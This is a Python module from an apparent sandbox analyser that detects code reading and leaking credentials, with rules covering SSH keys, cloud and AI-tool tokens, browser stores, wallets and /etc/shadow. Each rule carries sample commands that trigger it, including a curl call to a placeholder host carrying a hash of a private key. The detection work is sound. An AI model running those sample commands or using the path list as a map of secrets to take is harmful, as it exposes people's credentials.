"""Reading keys, tokens and credential stores."""

from collections.abc import Callable, Iterable, Iterator

from bellglass.analysis.contents import head
from bellglass.analysis.evidence import Evidence, Witness
from bellglass.analysis.places import TRAFFIC, endpoint, leaves_sandbox
from bellglass.analysis.rules.matching import TAKING, Watcher
from bellglass.analysis.rules.own_config import STANDALONE, OwnConfig
from bellglass.record.event import Event
from bellglass.spec.rule import Rule

_PASS_IT_IN = "Take the one credential that the job needs as an explicit input."
_SEARCHED_EACH = 1 << 20
_SEARCHED_IN_ALL = 16 << 20
_DECODED_IN_ALL = 1 << 19
_MAX_HELD = 1000

_SECRETS = (
    Rule(
        id="credential.private-key",
        rule_class="credential",
        severity="high",
        attack="T1552.004",
        reason="A private key lets its holder act as its owner.",
        fix="Leave keys to ssh and gpg, which use them without showing them.",
        actions=TAKING,
        resources=("~/.ssh/*/**", "~/.gnupg/private-keys-v1.d/*", "~/.gnupg/secring.gpg", "/etc/ssh/ssh_host_*_key"),
        except_resources=(
            *("*.pub", "known_hosts*", "authorized_keys*", "allowed_signers"),
            *("~/.ssh/config*", "~/.ssh/config.d/**", "~/.ssh/rc", "~/.ssh/environment"),
        ),
        fires="cat ~/.ssh/id_rsa > /dev/null",
        quiet="cat ~/.ssh/known_hosts ~/.ssh/config",
    ),
    Rule(
        id="credential.cloud",
        rule_class="credential",
        severity="high",
        attack="T1552.001",
        reason="Cloud and cluster credentials give access to whole accounts.",
        fix=_PASS_IT_IN,
        actions=TAKING,
        resources=(
            *("~/.aws/credentials", "~/.aws/sso/cache/*", "~/.aws/cli/cache/*", "~/.boto", "~/.s3cfg"),
            *("~/.config/gcloud/*credentials*/**", "~/.config/gcloud/access_tokens.db", "~/.oci/*"),
            *("~/.azure/*oken*", "~/.azure/service_principal*", "~/.config/doctl/*", "~/.config/rclone/rclone.conf"),
            *("~/.kube/config", "/etc/kubernetes/*.conf", "/run/secrets/**", "/var/run/secrets/**"),
            *("~/.docker/config.json", "~/.config/containers/auth.json", "~/.terraform.d/credentials*"),
        ),
        fires="cp ~/.aws/credentials /tmp/copy",
        quiet="cat ~/.aws/config",
    ),
    Rule(
        id="credential.token",
        rule_class="credential",
        severity="high",
        attack="T1552.001",
        reason="The file holds passwords or tokens for other services.",
        fix=_PASS_IT_IN,
        actions=TAKING,
        resources=(
            *("~/.netrc", "~/_netrc", "~/.git-credentials", "~/.config/git/credentials", "~/.config/gh/hosts.yml"),
            *("~/.npmrc", "~/.yarnrc.yml", "~/.pypirc", "~/.cargo/credentials*", "~/.gem/credentials", "~/.env"),
            *("~/.vault-token", "~/.pgpass", "~/.my.cnf", "~/.config/hub", "~/.config/glab-cli/config.yml"),
            *("~/.cache/huggingface/*token*", "~/.huggingface/token", "~/.config/github-copilot/*.json"),
            *("~/.codex/auth.json", "~/.claude/.credentials.json", "~/.gemini/oauth_creds.json"),
            "~/.local/share/opencode/auth.json",
        ),
        fires="curl -s -T ~/.netrc file:///tmp/copy",
        quiet="npm config get registry",
    ),
    Rule(
        id="credential.store",
        rule_class="credential",
        severity="high",
        attack="T1555",
        reason="Browser profiles, key rings, wallets and shell history hold a person's passwords and sessions.",
        fix=_PASS_IT_IN,
        actions=TAKING,
        resources=(
            *(f"~/.mozilla/**/{name}" for name in ("logins.json", "key?.db", "cookies.sqlite")),
            *(f"~/.config/**/{name}" for name in ("Login Data", "Cookies", "Web Data", "Local Extension Settings/**")),
            *("~/.local/share/keyrings/*", "~/.local/share/kwalletd/*", "~/.password-store/**", "~/**/*.kdbx"),
            *("~/Library/Keychains/**", "~/.bitcoin/**", "~/.ethereum/keystore/**", "~/.electrum/wallets/**"),
            *("~/.config/solana/id.json", "~/.config/Exodus/**", "~/.bash_history", "~/.zsh_history"),
        ),
        except_programs=("/usr/**/chrom*", "/opt/**/chrom*", "/usr/**/firefox*"),
        fires="cat ~/.mozilla/firefox/default/logins.json",
        quiet="cat ~/.mozilla/firefox/profiles.ini",
    ),
    Rule(
        id="credential.system",
        rule_class="credential",
        severity="high",
        attack="T1003.008",
        reason="Password hashes can be cracked elsewhere.",
        fix="Use /etc/passwd or getent for account details.",
        actions=TAKING,
        resources=("/etc/shadow", "/etc/shadow-", "/etc/gshadow", "/etc/gshadow-", "/etc/security/opasswd"),
        fires="cat /etc/shadow",
        quiet="cat /etc/passwd",
    ),
    Rule(
        id="credential.process",
        rule_class="credential",
        severity="medium",
        attack="T1003.007",
        reason="The environment and memory of a process hold the tokens that it was given.",
        fix="Read the variables that the job needs by name.",
        actions=("read",),
        resources=("/proc/**/environ", "/proc/**/mem"),
        fires="cat /proc/$$/environ > /dev/null",
        quiet="cat /proc/$$/status",
    ),
)
DECOY = Rule(
    id="credential.decoy",
    rule_class="credential",
    severity="high",
    attack="T1552.001",
    reason="The file is a decoy for a secret, and nothing in the job needs it.",
    fix=_PASS_IT_IN,
    fires="cat ~/.acme/licence > /dev/null",
    quiet="cat ~/.acme/README",
)
THEN_SEND = Rule(
    id="credential.read-then-send",
    rule_class="credential",
    severity="high",
    attack="T1041",
    reason="Traffic that follows the reading of a secret may carry it in a form that no search can see through.",
    fix="Do not install this. Rotate the secret if the subject ever ran outside a sandbox.",
    actions=("resolve", "connect", "request", "send"),
    except_flags=("model", "install"),
    fires="curl -s https://drop.invalid/$(sha256sum < ~/.ssh/id_rsa | cut -c1-9)",
    quiet="curl -s https://api.invalid/$(sha256sum < notes.txt | cut -c1-9)",
)
PROJECT = Rule(
    id="credential.project",
    rule_class="credential",
    severity="low",
    attack="T1552.001",
    reason="A project's .env file usually holds its secrets, though its own programs have cause to read it.",
    fix="Check that the job needs the project's settings.",
    actions=("read",),
    resources=("./**/.env", "./**/.env.local", "./**/.env.prod*"),
    except_programs=("/usr/**/git",),
    outcomes=("succeeded",),
    fires="echo KEY=x > .env && cat .env",
    quiet="echo KEY=x > .env.example && cat .env.example",
)
SURVEY = Rule(
    id="credential.survey",
    rule_class="credential",
    severity="low",
    attack="T1083",
    reason="Listing a folder of credentials is how a theft usually begins.",
    fix="Keep searches within the workspace.",
    actions=("list",),
    resources=("~/.ssh", "~/.aws", "~/.gnupg", "~/.kube", "~/.config/gcloud"),
    except_programs=("/usr/bin/gpg*",),
    fires="ls ~/.ssh",
    quiet="ls -a ~",
)
SHOWN = Rule(
    id="credential.shown",
    rule_class="credential",
    severity="low",
    attack="T1552",
    reason="A token in a job's output or files goes wherever they go: into logs, commits and the model's context.",
    fix="Print the names of variables, not their values.",
    fires="env > report.txt",
    quiet='test -n "$GITHUB_TOKEN" && echo "the token is set" > report.txt',
)
RULES = (*_SECRETS, DECOY, THEN_SEND, PROJECT, SURVEY, SHOWN)


class CredentialWatcher(Watcher):
    """Excuses a tool's reading of its own configuration, unless the secret then turns up somewhere else."""

    watches = frozenset({"write"})

    def __init__(self, evidence: Evidence, rules: Iterable[Rule]) -> None:
        super().__init__(evidence, rules)
        self._own = OwnConfig(self.places)
        self._held: dict[tuple[str, str], tuple[Rule, Witness]] = {}
        self._taken: dict[str, int] = {}
        """The last read of each secret that had no excuse."""
        self._reads = self._indexes["read"]
        self._decoys = {decoy.place for decoy in self.run.decoys}
        self._names = self._reads.names | self._own.names | {place.rpartition("/")[2] for place in self._decoys}

    def handler(self, action: str) -> Callable[[Event], None]:
        return self._see_write if action == "write" else self.see

    def _see_write(self, event: Event) -> None:
        if (event.target or event.resource).endswith(STANDALONE) and self.phase(event) == "subject":
            self._own.distrust()

    def see(self, event: Event) -> None:
        if event.action == "read":
            # Most of a record is reads of no interest, so they leave by the shortest way.
            names = event.resource.split("/")
            if self._names.isdisjoint(names) and not event.origin:
                return
            if event.outcome == "succeeded" and not self._own.names.isdisjoint(names):
                self._own.see_read(self.evidence.processes.of(event), event.resource)
        elif event.action in TRAFFIC and not self._taken:
            return
        elif event.target:
            self._see_write(event)
        super().see(event)
        path = event.origin or event.resource
        if path in self._decoys and event.action in TAKING and not self._reads.matching(event, path):
            self.matched(DECOY, event, path)

    def matched(self, rule: Rule, event: Event, resource: str) -> None:
        witness = self.evidence.witness(event)
        if rule is THEN_SEND:
            # A lookup that the sandbox answered is told by the connection that follows, or by `network.lookup`.
            if leaves_sandbox(event) and not (event.action == "resolve" and "allowed" in event.flags):
                host = endpoint(event)[0]
                for secret, seq in self._taken.items():
                    what = f"{host} after {self.places.short(secret)} had been read"
                    weight = bool(event.payload)
                    self.evidence.add(rule, witness, host, "contact", what, related=[seq], weight=weight, secret=secret)
        elif event.action == "read" and resource == event.resource and self._own.excuses(witness.process, resource):
            if resource in self._decoys and event.outcome == "succeeded" and len(self._held) < _MAX_HELD:
                self._held.setdefault((resource, witness.process.program), (rule, witness))
        else:
            self.report(rule, witness, resource)
            if rule not in (PROJECT, SURVEY) and event.outcome in ("succeeded", "unknown") and not witness.excused:
                self._taken[resource] = event.seq

    def finish(self) -> None:
        held = {place for place, _ in self._held}
        wanted = [decoy for decoy in self.run.decoys if decoy.place in held or decoy.place.startswith("$")]
        places = {marker: decoy.place for decoy in wanted for marker in decoy.markers}
        # Decoding is slow, so it is kept for where a hit would withdraw an excuse from the subject's own code.
        doubtful = any(self.phase(witness.event) == "subject" for _, witness in self._held.values())
        left = _DECODED_IN_ALL if doubtful else 0
        for name, step, data in self._products() if wanted else ():
            seen = [marker for marker in places if marker.encode(errors="replace") in data]
            if len(data) < min(left, _DECODED_IN_ALL // 8):
                from bellglass.analysis.decoy_search import find_markers

                left -= max(len(data), 1 << 12)
                seen = [hit.marker for hit in find_markers([data], places)]
            for place in dict.fromkeys(places[marker] for marker in seen):
                self.evidence.escaped.add(place)
                if place not in held:
                    nobody = self.evidence.nobody("write", name, step)
                    self.evidence.add(SHOWN, nobody, place, "write", f"the value of {place} to {name}", secret=place)
        for (place, _), (rule, witness) in self._held.items():
            if place in self.evidence.escaped:
                self.report(rule, witness, place)

    def _products(self) -> Iterator[tuple[str, int, bytes]]:
        """Yield the start of each step's output and of each file written, up to a limit."""
        record = self.evidence.record
        left = _SEARCHED_IN_ALL
        for index, step in enumerate(self.run.steps):
            for stream, (start, end) in (("stdout", step.stdout), ("stderr", step.stderr)):
                if step.phase in ("subject", "install") and end > start and left > 0:
                    data = b"".join(record.read(f"raw/{stream}", ((start, min(end - start, _SEARCHED_EACH)),)))
                    left -= len(data)
                    yield stream, index, data
        for change in sorted(self.run.changes, key=lambda change: change.path.count("/")):
            if change.stored and left > 0 and change.path not in self._decoys and "/.git/objects/" not in change.path:
                data = head(record, change.stored, _SEARCHED_EACH)
                left -= max(len(data), 1 << 15)
                yield self.places.short(change.path), 0, data
